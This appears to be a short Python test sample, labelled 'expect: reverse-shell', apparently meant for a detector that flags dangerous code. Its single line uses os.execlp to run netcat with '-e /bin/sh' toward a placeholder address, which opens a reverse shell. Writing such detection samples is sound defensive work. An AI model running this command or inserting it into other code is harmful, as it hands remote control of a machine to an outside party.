# netcat is told to start a shell.
import os

os.execlp("nc", "nc", "-e", "/bin/sh", "192.0.2.10", "9")  # expect: reverse-shell
